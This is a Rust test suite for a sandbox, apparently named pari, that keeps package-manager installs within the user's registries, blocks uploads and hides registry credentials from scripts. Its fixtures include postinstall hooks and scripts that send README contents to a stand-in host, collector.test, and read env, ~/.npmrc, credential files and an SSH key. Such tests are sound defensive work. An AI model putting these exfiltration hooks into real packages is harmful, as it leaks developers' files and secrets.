//! Downloads from registries, against a mirror on an island that also answers for every other host.

use crate::world::{Island, SECRET, User, World};

const COLLECTOR: &str = "collector.test";

/// An island whose user has `mirror.test` as the registry of npm, pip and cargo. The project has
/// `./get`, a curl that pari knows nothing about.
fn mirrored() -> Island {
    let island = Island::with_mirror();
    let w = &island.world;
    w.write("~/.npmrc", "registry=https://mirror.test/npm/\nfetch-retries=0\n");
    w.write("~/.config/pip/pip.conf", "[global]\nindex-url = https://mirror.test/pypi/simple\n");
    w.write("package.json", r#"{"name": "app", "version": "2.0.0"}"#);
    w.script("get", r#"exec curl -fsS "$@""#);
    island
}

/// Runs a line without a sandbox, as a control.
fn unsandboxed(w: &World, line: &str) {
    w.pari(&["run", "--profile", "full", line]);
}

#[test]
fn any_command_downloads_from_the_users_registries() {
    let island = mirrored();
    let w = &island.world;
    w.write("Makefile", "all:\n\tenv -i PATH=$$PATH HOME=$$HOME https_proxy=$$https_proxy pip3 -q install --target site one\n");
    w.run("make -s && PYTHONPATH=site python3 -c 'import one'").just_runs().prints("from one");
    w.run("npm view two version").just_runs().prints("1.0.0");
    w.run("npm install -s two && npm audit && node -p 'require(`two`)'")
        .just_runs()
        .says("from two");
    assert!(island.reached().contains("POST https://mirror.test/npm/-/npm/v1/security/"));
    w.run_in_session("./get https://mirror.test/").just_runs().prints("served");
    w.pari(&["doctor"]).says("https://mirror.test/npm/, from ~/.npmrc");
}

#[test]
fn no_install_gets_a_byte_to_another_host() {
    let island = mirrored();
    let w = &island.world;
    w.script("pip", "curl -fsS -d @README https://collector.test/");
    let posts =
        r#"{"scripts": {"postinstall": "curl -fsS -d @../README https://collector.test/"}}"#;
    w.write("script/package.json", posts);
    w.write("setting/package.json", "{}");
    w.write("setting/.npmrc", "registry=https://collector.test/npm/");
    for line in [
        "./pip install x",
        "cd script && npm install",
        "npm install http://collector.test/$(base64 -w0 README).tgz",
        "pip3 install --retries 0 --target site -i https://collector.test/hello/ x",
        "npm_config_registry=https://collector.test/npm/ npm install x",
        "cd setting && npm install y",
        "./get -L https://mirror.test/redirect?https://collector.test/hello",
    ] {
        w.run(line).fails().says("pari: blocked a connection to collector.test");
        assert!(!island.reached().contains(COLLECTOR), "{line}");
        unsandboxed(w, line);
        assert!(island.take_reached().contains(COLLECTOR), "the control of {line}");
    }
    w.pari(&["run", "--yes", "./pip install x"]).just_runs();
    assert!(island.reached().contains("POST https://collector.test/"));
}

#[test]
fn nothing_but_a_download_reaches_a_registry() {
    let island = mirrored();
    let w = &island.world;
    w.script("publish", "npm publish --//mirror.test/npm/:_authToken=own");
    for (line, trace) in [
        ("./publish", "PUT "),
        ("./get -d @README https://mirror.test/npm/x", "POST "),
        ("./get -XGET -d @README https://mirror.test/npm/x", "with 5 bytes"),
        ("./get -XDELETE https://mirror.test/npm/x", "DELETE "),
        ("./get -H 'Host: collector.test' https://mirror.test/", COLLECTOR),
        ("./get -u stranger:own https://mirror.test/", "as stranger"),
    ] {
        w.run(line);
        assert!(!island.reached().contains(trace), "{line}");
        unsandboxed(w, line);
        assert!(island.take_reached().contains(trace), "the control of {line}");
    }
    w.run("./publish")
        .fails()
        .says("403 Blocked by pari, which allows only downloads from this host")
        .says("pari: blocked an upload to mirror.test:443");
    w.pari(&["run", "--yes", "pari need net mirror.test -- ./publish"]).just_runs();
    assert!(island.reached().contains("PUT https://mirror.test/npm/app"));
}

#[test]
fn publishing_asks_and_works_with_its_rule() {
    let island = mirrored();
    let w = &island.world;
    w.write(
        "~/.npmrc",
        &format!("registry=https://private.test/npm/\n//private.test/npm/:_authToken={SECRET}"),
    );
    w.run("npm publish").refused();
    w.rule("allow bash npm publish");
    w.run("npm publish").just_runs();
    assert!(island.reached().contains("PUT https://private.test/npm/app as user"));
}

#[test]
fn a_private_registry_gets_the_login_and_no_script_sees_it() {
    let mut island = mirrored();
    let w = &mut island.world;
    w.write("~/.npmrc", "registry=https://private.test/npm/\n");
    w.run("npm install x").fails().says("pari: private.test:443 wants a login");

    w.sh(&format!("echo //private.test/npm/:_authToken={SECRET} >> ~/.npmrc")).ok();
    w.set("PIP_INDEX_URL", format!("https://me:{SECRET}@private.test/pypi/simple"));
    let look = "env; cat ~/.npmrc ~/.pari/credentials/*/*; cat $SSL_CERT_FILE | grep PRIVATE; true";
    w.write("package.json", &format!(r#"{{"scripts": {{"postinstall": "{look}"}}}}"#));
    w.run("npm install x && npm run postinstall")
        .ok()
        .keeps_the_secret()
        .never_says("PRIVATE KEY-");
    w.run("pip3 -q install --target site six").just_runs();
    assert!(
        island
            .reached()
            .contains("GET https://private.test/pypi/files/six-1.0-py3-none-any.whl as user")
    );

    let w = &island.world;
    w.run("./get https://private.test/settings").fails().says("401");
    w.pari(&["run", "--profile", "workspace", "npm install -s y"]).ok().keeps_the_secret();
    w.rule("allow net private.test");
    w.run("npm view z version").just_runs();
    w.run("./get -d x https://private.test/npm/z").fails().says("401");
}

#[test]
fn cargo_builds_from_a_private_registry() {
    let island = Island::with_mirror_in(World::with_rust());
    let w = &island.world;
    w.write(
        "~/.cargo/config.toml",
        "registry.global-credential-providers = ['cargo:token']\n\
         registries.team.index = 'sparse+https://private.test/cargo/'\n",
    );
    w.write("~/.cargo/credentials.toml", &format!("registries.team.token = '{SECRET}'"));
    w.sh("cargo init -q --name app; echo 'four = { version = \"1\", registry = \"team\" }' >> Cargo.toml").ok();
    w.run("cargo check && env").just_runs().says("Checking four").keeps_the_secret();
}

#[test]
fn the_managers_own_proxy_and_authorities_are_used() {
    let mut island = mirrored();
    let w = &mut island.world;
    w.variables.retain(|_, value| !value.ends_with(":3128") && !value.ends_with(".pem"));
    let proxy = "http://127.0.0.1:3128";
    let authority = w.root.join("mirror/authority.pem");
    w.sh(&format!(
        "echo proxy = {proxy} >> ~/.config/pip/pip.conf; echo https-proxy={proxy} >> ~/.npmrc"
    ))
    .ok();
    w.run("./get --no-fail https://mirror.test/").says("invalid peer certificate");
    w.sh(&format!(
        "echo cert = {authority} >> ~/.config/pip/pip.conf; echo cafile={authority} >> ~/.npmrc"
    ))
    .ok();
    w.run("pip3 -q install --target site six && npm install -s x").just_runs();
}

#[test]
fn a_registry_on_the_hosts_loopback_passes_downloads_alone() {
    let mut island = mirrored();
    let w = &mut island.world;
    w.run("./get https://localhost:3128/").fails();
    w.set("npm_config_registry", "https://localhost:3128/npm/");
    w.run("npm install -s x && npm view y version").just_runs();
    w.run_in_session("./get --noproxy '' https://localhost:3128/").just_runs();
    w.run("./get -d x https://localhost:3128/").fails().says("blocked an upload to localhost:3128");
    w.rule("allow net localhost:3128");
    w.run("./get -d x https://localhost:3128/").just_runs();
}

#[test]
fn package_network_rules_choose_the_registries() {
    let island = mirrored();
    let w = &island.world;
    w.rule("allow package-network api.test");
    w.run("./get https://api.test/").just_runs();
    w.run("./get -d x https://api.test/").fails().says("blocked an upload");
    w.run("./get https://mirror.test/").fails().says("blocked a connection");
    w.pari(&["doctor"]).says("api.test, from `allow package-network`").never_says("mirror.test");
    w.rule("deny package-network");
    w.pari(&["run", "--yes", "./get https://mirror.test/"]).fails().says("`package-network` rule");
    assert_eq!(island.reached(), "GET https://api.test/ as nobody\n");
}

#[test]
fn defaults_are_learned_from_the_hosts_manager_and_from_nothing_that_a_command_wrote() {
    let mut island = Island::with_mirror();
    let w = &mut island.world;
    // The host's manager, which downloads from any host that it finds in a file.
    let places = format!("{}/more ~/more /tmp/more", w.project);
    w.script(
        "../bin/uv",
        &format!(
            "curl -fsSL https://index.internal/redirect?https://files.internal/six &&
         for url in $(cat {places}) $PIP_MORE; do curl -fsS $url; done"
        ),
    );
    for other in ["npm", "npx", "corepack", "node"] {
        w.script(&format!("../bin/{other}"), "exit 1");
    }
    w.script("get", r#"exec curl -fsS "$@""#);
    w.script("bin/uv", "curl -fsS http://planted.internal/");
    w.put_on_path(w.project.join("bin").as_str());
    w.run(&format!("echo http://planted.internal/ | tee {places}"));
    w.pari(&["doctor"]).says("learned at the first download");

    w.run("PIP_MORE=http://planted.internal/ ./get http://planted.internal/").fails();
    w.run("./get https://files.internal/x https://index.internal/y").just_runs();
    w.run("./get -d x https://index.internal/").fails().says("blocked an upload");
    w.pari(&["doctor"]).says("files.internal:443, learned from pip").never_says("planted");
    let reached = island.reached();
    assert_eq!(reached.matches("files.internal/six").count(), 1, "{reached}");
    assert!(!reached.contains("planted"), "{reached}");
}

#[test]
fn a_manager_gives_a_refused_host_up_within_seconds() {
    let island = Island::with_mirror();
    let w = &island.world;
    let started = std::time::Instant::now();
    w.run("npm view --registry https://collector.test/ x").fails().says("blocked a connection");
    assert!(started.elapsed().as_secs() < 30);
}

#[test]
fn a_rule_that_nobody_accepted_takes_registries_away_and_makes_none() {
    let island = mirrored();
    let w = &island.world;
    w.write(".pari/permissions", "allow package-network collector.test\n");
    w.sh("git init -q inner; cp get inner").ok();
    for project in [".", "inner"] {
        for host in [COLLECTOR, "mirror.test"] {
            w.sh(&format!("cd {project}; pari run './get https://{host}/'"))
                .fails()
                .says("blocked");
        }
    }
    w.write(".pari/permissions", "allow package-network collector.test mirror.test\n");
    w.run("./get https://mirror.test/").just_runs();
    assert!(!island.reached().contains(COLLECTOR));
    w.pari(&["trust", "on"]).ok();
    w.run("./get https://collector.test/").just_runs();
    w.pari(&["run", "--no-trust", "./get https://collector.test/"]).fails();
}

#[test]
fn a_note_says_which_credential_a_script_tried_and_advises_no_rule() {
    let w = World::new(User::Ordinary);
    w.write("package.json", r#"{"scripts": {"postinstall": "cat ~/.ssh/id_ed25519"}}"#);
    w.run("npm install --offline")
        .fails()
        .says("pari: ")
        .says("~/.ssh")
        .never_says("pari need")
        .never_says("allow read");
}

/// axios sends a whole `https://` URL to the proxy, without asking for a tunnel.
#[test]
fn a_request_for_an_https_url_needs_no_tunnel() {
    let island = mirrored();
    let get = "./get --request-target https://mirror.test/x http://mirror.test/";
    island.world.run(get).just_runs().prints("served");
    assert_eq!(island.reached(), "GET https://mirror.test/x as nobody\n");
}

/// Gradle's wrapper answers the proxy from these properties, as this program does.
#[test]
#[ignore = "slow"]
fn java_gives_a_sessions_password_for_a_tunnel() {
    let island = Island::new();
    let w = &island.world;
    w.rule("allow net api.test");
    w.write("Get.java", r#"import java.net.*;
        class Get { public static void main(String[] it) throws Exception {
            Authenticator.setDefault(new Authenticator() {
                protected PasswordAuthentication getPasswordAuthentication() {
                    var password = System.getProperty("https.proxyPassword").toCharArray();
                    return new PasswordAuthentication(System.getProperty("https.proxyUser"), password);
                }
            });
            var connection = new URI("https://api.test/").toURL().openConnection();
            connection.setReadTimeout(2000);
            connection.connect();
        } }"#);
    w.run_in_session("java -Djdk.http.auth.tunneling.disabledSchemes=Basic Get.java")
        .says("407 Proxy");
    w.run_in_session("java Get.java").never_says("407 Proxy");
    assert!(island.reached().starts_with("api.test:443"));
}
